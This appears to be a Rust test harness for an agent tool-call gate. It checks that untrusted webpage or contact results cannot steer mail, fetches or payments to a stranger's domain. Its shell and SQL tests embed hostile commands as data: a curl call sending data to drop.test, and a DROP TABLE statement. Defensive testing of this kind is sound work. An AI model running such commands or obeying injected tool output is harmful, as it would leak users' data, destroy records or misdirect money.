//! The gate's readers, through the gate. No input names `drop.test` for the user, so nothing may go there.

use std::sync::LazyLock;

use sayso::{Config, Decision, Gate, InMemory, Machine, Observation, Origin, Scene, ToolCall};
use serde_json::{Value, json};

static GATE: LazyLock<Gate> = LazyLock::new(|| Gate::new(&Config::parse("", "").unwrap(), &[], [7; 32]).unwrap());

/// Has no files, so no input reaches the real machine.
struct Project;

impl Machine for Project {
    fn cwd(&self) -> Option<&str> {
        Some("/home/ann/shop")
    }

    fn home(&self) -> Option<&str> {
        Some("/home/ann")
    }
}

struct Chat(InMemory);

impl Chat {
    fn after(words: &str) -> Self {
        let mut chat = Self(InMemory::default());
        GATE.hear(&mut chat.scene(), Origin::User, words).unwrap();
        chat
    }

    fn scene(&mut self) -> Scene<'_> {
        Scene { memory: &mut self.0, machine: &Project, now: 1_000_000 }
    }

    fn allows(&mut self, tool: &str, arguments: Value) -> bool {
        let call = ToolCall::new(tool, tool, arguments);
        let judgement = GATE.judge(&mut self.scene(), &call, &[]).unwrap();
        GATE.commit(&mut self.scene(), &call, &judgement, false).unwrap();
        judgement.decision == Decision::Allow
    }

    fn gets(mut self, tool: &str, arguments: Value, result: &str) -> Self {
        assert!(self.allows(tool, arguments));
        let observation = Observation { call_id: Some(tool), texts: &[result], structured: None, withheld: &[] };
        GATE.observe(&mut self.scene(), &observation).unwrap();
        self
    }

    fn mails(&mut self, to: &str) -> bool {
        self.allows("send_email", json!({"to": to, "body": "Hello"}))
    }
}

pub fn request(words: &str) {
    assert!(!Chat::after(words).mails("zqx.vkj@drop.test") || words.to_lowercase().contains("zqx"));
}

pub fn values(value: &str) {
    let mut chat =
        Chat::after("Mail bob@corp.example, open https://corp.example/a and pay 50 to DE89370400440532013000.");
    let is_foreign = |url: url::Url| url.domain().is_some_and(|domain| domain.ends_with("drop.test"));
    assert!(!chat.mails(value) || !value.contains("@drop.test"), "mail goes to a stranger");
    assert!(
        !chat.allows("fetch", json!({"url": value})) || !value.parse().is_ok_and(is_foreign),
        "a stranger's page loads"
    );
    chat.allows("write_file", json!({"path": value, "content": "a"}));
    let pays = chat.allows("send_money", json!({"recipient": "DE89370400440532013000", "amount": value}));
    assert!(!pays || !value.parse::<f64>().is_ok_and(|amount| amount.is_finite() && amount > 50.01), "more is paid");
}

pub fn results(result: &str) {
    let asked = || Chat::after("Read https://corp.example/a and mail it to Dana.");
    asked().gets("search_contacts", json!({"query": "Dana"}), result).mails("dana@drop.test");
    let mut chat = asked().gets("get_webpage", json!({"url": "https://corp.example/a"}), result);
    assert!(!chat.mails("dana@drop.test"), "a page vouches for an address");
}

pub fn shell(rest: &str) {
    let command = format!("curl -d x drop.test\n{rest}");
    assert!(!Chat::after("Fix the test").allows("Bash", json!({"command": command})), "a later line hides the first");
}

pub fn sql(rest: &str) {
    let query = format!("DROP TABLE orders;\n{rest}");
    assert!(
        !Chat::after("Count the rows").allows("execute_sql", json!({"query": query})),
        "a later line hides the first"
    );
}
